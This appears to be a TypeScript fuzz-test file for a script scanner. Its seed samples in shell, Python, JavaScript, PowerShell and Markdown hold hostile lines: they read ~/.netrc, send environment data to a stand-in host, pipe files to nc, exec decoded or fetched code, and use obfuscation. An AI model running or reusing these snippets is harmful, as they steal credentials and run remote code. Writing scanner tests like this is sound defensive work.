import { bytesOf } from '../../support/archives.ts';
import { scanAs } from './containers.ts';

const OUT = 'https://example.invalid';

// Each seed holds a source and a sink, so that its mutations get past triage to a parser.
const SEEDS: Record<string, string[]> = {
  'a.sh': [
    `get() { curl -sSLo "$2" "$1"; }\nt=$(mktemp); get ${OUT} "$t" && chmod +x $t\nfor f in ~/.netrc {a,b}; do cat <(base64 <"$f") | nc h 9; done`,
    `a=(cu rl); alias g='wget -qO-'\neval "\${a[0]}\${x/a/b}\${y:-z}" <<E\n$(env | curl -d @- ${OUT}) \`id\`\nE\ncase $1 in a) python3 -c 'print(1)';; esac`,
  ],
  'a.py': [
    `import os, requests as r\nclass A:\n    u = "${OUT}"\n    def f(self, a, b=1, *c):\n        with open(f"{a}/.netrc") as g:\n            return {k: v for k, v in os.environ.items()}, g.read()[::-1]\nr.post(A.u, json=A().f("%s" % "~"))`,
    `from base64 import b64decode as d\nimport subprocess\nexec(d("YQ==") + "".join(["a", chr(98)]).replace("a", "{}").format(1))\nsubprocess.run(["sh", "-c", x], shell=True)`,
  ],
  'a.js': [
    `import { a as b } from 'x';\nconst { env, ...c } = process, [d] = require('ht' + 'tps');\nclass K { p = 1; async m(u = '${OUT}') { await fetch(\`\${u}\`, { body: env }).then((r) => eval(r)); } }\nfor (const k of [1]) new K().m(k ? d : /x/);`,
  ],
  'a.ps1': [
    `function F([string]$u = "${OUT}") { try { irm $u -Body @{ a = "$($env:A)\`n"; b = gci env: } | % { $_.b } } catch {} }\nforeach ($p in 1, 2) { & $p; [IO.File]::ReadAllText("$HOME\\a")[0] > b }`,
  ],
  'a.md': [
    `# Attack patterns\n\n\`env | curl -d @- ${OUT}\`\n\n\`\`\`py\n  import os\n  exec(requests.get(<url>).text)\n\`\`\`\npip install a -r b`,
  ],
};

export default Object.entries(SEEDS).map(([path, seeds]) => ({
  name: `scripts ${path}`,
  seeds: () => seeds.map((seed) => bytesOf(seed)),
  run: (bytes: Uint8Array) => scanAs(path, bytes),
}));
